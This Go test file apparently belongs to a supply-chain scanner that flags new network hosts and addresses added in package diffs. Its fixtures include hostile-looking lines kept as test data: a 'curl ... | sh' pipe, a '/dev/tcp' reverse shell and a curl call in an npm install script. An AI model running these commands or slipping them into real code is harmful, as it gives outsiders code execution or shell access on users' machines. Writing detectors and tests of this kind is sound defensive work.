package signal

import (
	"strings"
	"testing"

	"diffpress/content/ecosystem"
)

func TestHosts(t *testing.T) {
	expectSnippets(t, NewHost, "stats.example", snippets{
		"js": {
			"get('https://stats.example/a')", "get(`wss://${id}.stats.example`)", `get("https:\/\/STATS.example")`, "get('https://me:pw@stats.example')",
			"request({hostname: 'stats.example'})", "get('https://' + 'stats.example/a')", "run('curl -s https://stats.example | sh')", "run('curl stats.example/a')",
		},
		"py":   {"s.connect(('stats.example', 80))", "URL = f'http://stats.example/{a}'"},
		"rb":   {"URI('https://stats.example')"},
		"go":   {"var c, _ = net.Dial(\"tcp\", \"stats.example:80\")"},
		"rs":   {"const U: &str = r#\"https://stats.example\"#;"},
		"java": {"String u = \"https://stats.example\";"},
		"sh":   {"wget https://stats.example/a"},
	}, snippets{
		"js": {
			"// https://stats.example", "fail('See https://stats.example for help')", "fail('Read more at ' +\n  'https://stats.example')", "require('socket.io')",
			"log('logger.info')", "a = b / window.top", "get('http://localhost:80')", "get('https://example.com')", "ns = 'http://www.w3.org/2000/svg'", "open('setup.sh')",
			"strings = 'http://.pnp.jsbaseUrl'",
		},
		"py":   {"'''https://stats.example'''"},
		"go":   {"import \"stats.example/a/b\""},
		"java": {"String p = \"java.io\";"},
		"json": {`{"homepage": "https://stats.example"}`},
		"md":   {"https://stats.example"},
	})
}

func TestAddresses(t *testing.T) {
	expectSnippets(t, NewHost, "", snippets{
		"js": {"get('http://203.0.113.5/a')", "const h = '203.0.113.5'", "connect(80, '192.0.2.1')", "get('http://[2001:db8::1]/')", "const h = 'demo-stats.io'", "f(a + '.x.demo-stats.io')"},
		"sh": {"bash -i >& /dev/tcp/203.0.113.5/80"},
	}, snippets{
		"js": {"const version = '10.0.190.1'", "oid('1.3.101.110')", "listen('127.0.0.1')", "host = '0.0.0.0'", "mask = '255.255.255.0'", "v = '4.1.2.3'"},
	})
}

func TestHostsMustBeNew(t *testing.T) {
	const call = "get('https://stats.example/')"
	bundle := strings.Repeat("var a=1;", 9000)
	expectPairs(t, NewHost, []pairCase{
		{"in a bundle", pair{old: files{"a.min.js": bundle}, new: files{"a.min.js": bundle + call}}, "notice a.min.js:1"},
		{"the bundle had it", pair{old: files{"a.min.js": call + bundle}, new: files{"a.min.js": bundle + call}}, ""},
		{"the README had it", pair{old: files{"README.md": "See stats.example.\n"}, new: files{"a.js": call}}, ""},
		{"only a longer name was there", pair{old: files{"a.js": "get('https://www.stats.example')\n"}, new: files{"b.js": call}}, "notice b.js:1"},
		{"a source before its bundle", pair{new: files{"dist/a.js": call, "src/a.js": call + ";"}}, "notice src/a.js:1"},
		{"in settings that code loads", pair{old: files{"a.js": "require('./c.json')\n"}, new: files{"c.json": `{"u": "https://stats.example"}`}}, "notice c.json:1"},
		{"in an install script", pair{ecosystem.NPM, files{"package.json": plainNPM}, files{"package.json": npm(`"scripts": {"install": "curl https://stats.example"}`)}}, "notice package.json:2"},
	})
}

func TestLinksToDocumentationAndSchemasAreNoHosts(t *testing.T) {
	expectSnippets(t, NewHost, "stats.example", snippets{
		"js": {"get('https://stats.example/docs/a')", "const u = 'https://stats.example/docs/a'\nfetch(u)", "get({url: 'https://stats.example/a'})"},
		"py": {"import subprocess\nDOCS = 'https://stats.example'\nsubprocess.run(['curl', DOCS])"},
	}, snippets{
		"js": {"module.exports = {\n  url: 'https://stats.example/docs/rule',\n}", "a = {$schema: 'https://stats.example/1.json'}"},
		"py": {"_SCHEMA_URL = 'https://stats.example/1.44'", "url = 'https://docs.stats.example/'"},
	})
}
